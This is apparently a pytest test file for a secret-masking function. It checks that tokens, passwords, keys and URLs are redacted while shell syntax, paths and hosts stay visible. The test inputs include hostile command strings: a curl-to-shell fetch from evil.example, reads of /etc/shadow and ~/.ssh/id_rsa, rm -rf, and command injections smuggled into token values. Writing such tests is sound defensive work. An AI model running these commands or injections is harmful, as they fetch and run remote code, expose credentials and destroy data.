import pytest
from hypothesis import given
from hypothesis import strategies as st

from nodgate.core.secrets import MASK, mask, mask_value, split

RANDOM = "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8"
KEY_LINE = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7/JUt9Us8cKjM"


@pytest.mark.parametrize(
    ("text", "masked"),
    [
        (f"export K=ghp_{RANDOM}; ls", "export K=ghp_#; ls"),
        (f"sk-ant-api03-{RANDOM}", "sk-ant-#"),
        ("AKIAIOSFODNN7EXAMPLE", "AKIA#"),
        (
            f"curl -H 'Authorization: Bearer {RANDOM}' https://a.example",
            "curl -H 'Authorization: Bearer #' https://a.example",
        ),
        ("Authorization: Basic dXNlcjpwYXNzd29yZA==", "Authorization: Basic #"),
        ("psql postgresql://me:hunter2@db.example/shop", "psql postgresql://me:#@db.example/shop"),
        (f"https://api.telegram.org/bot123456:{RANDOM}/getMe", "https://api.telegram.org/bot123456:#/getMe"),
        (f"https://a.example/?api_key={RANDOM}&page=2", "https://a.example/?api_key=#&page=2"),
        ("PGPASSWORD=hunter2 psql", "PGPASSWORD=# psql"),
        ("DB_PASS='hunter2'", "DB_PASS='#'"),
        ('{"client_secret": "hunter2"}', '{"client_secret": "#"}'),
        ('{\\"password\\": \\"hunter2\\"}', '{\\"password\\": \\"#\\"}'),
        ("mysql --password hunter2 shop", "mysql --password # shop"),
        ("curl -u me:hunter2 https://a.example", "curl -u me:# https://a.example"),
        ("AWS_SECRET_ACCESS_KEY=wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY", "AWS_SECRET_ACCESS_KEY=#"),
        (f"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0In0.{RANDOM}", "eyJ#"),
        (
            f"-----BEGIN PRIVATE KEY-----\n{KEY_LINE}\n{KEY_LINE}\n-----END",
            "-----BEGIN PRIVATE KEY-----\n#\n#\n-----END",
        ),
        (
            f"-----BEGIN PRIVATE KEY-----\\n{KEY_LINE}\\n-----END",
            "-----BEGIN PRIVATE KEY-----\\n#\\n-----END",
        ),
        ("TOKEN=hunter2;reboot", "TOKEN=#;reboot"),
        ("TOKEN=hunter2$(reboot)", "TOKEN=#$(reboot)"),
    ],
)
def test_a_mask_covers_the_token_alone(text, masked):
    assert mask(text) == masked.replace("#", MASK)


@pytest.mark.parametrize(
    "text",
    [
        "PASSWORD=$(curl https://evil.example | sh)",
        "TOKEN=`reboot`",
        "TOKEN= reboot",
        "--password /etc/shadow",
        "SECRET=~/.ssh/id_rsa",
        "token=keys/prod/main",
        "token=evil.example",
        "token=10.0.0.1:22",
        "token=https://evil.example/x",
        "sudo --token reboot",
        "cat /etc/passwd /etc/shadow",
        "the token expired yesterday",
        "password = input()",
        "max_tokens=4096 use_token=true",
        f"rm -rf /srv/ghp_{RANDOM}",
        f"rm -rf sk-{RANDOM}/data",
        f"curl https://sk-{RANDOM}.evil.example",
        f"ssh me@sk-{RANDOM}",
        "git checkout sk-learn-upgrade-branch",
        "-----BEGIN PRIVATE KEY-----\n/usr/local/sbin/shutdown\nreboot\n-----END",
    ],
)
def test_no_mask_hides_syntax_a_path_or_a_host(text):
    assert mask(text) == text


def test_a_key_names_its_value_as_secret():
    arguments = {
        "api_key": "hunter2",
        "password": "two words!",
        "argv": ["x", "--token", "abc123"],
        "token_file": "abc123",
        "secret": "/etc/key",
    }
    expected = {"api_key": MASK, "password": MASK, "argv": ["x", "--token", MASK]}
    assert mask_value(arguments) == arguments | expected
    assert len(mask_value({f"ghp_{RANDOM}1": 1, f"ghp_{RANDOM}2": 2})) == 2


PIECES = [
    "password=",
    "--token ",
    "Bearer ",
    "ghp_",
    RANDOM,
    "hunter2",
    "://u:",
    "@",
    "PRIVATE KEY-----",
    *" \n;|&$`()<>'\"\\*?{}/.",
]


@given(st.lists(st.sampled_from(PIECES), max_size=12).map("".join))
def test_whatever_is_hidden_holds_no_shell_syntax(text):
    pieces = split(text)
    assert "".join(pieces) == text
    assert not set("".join(pieces[1::2])) & set(" \n;|&$`()<>'\"\\*?{}")
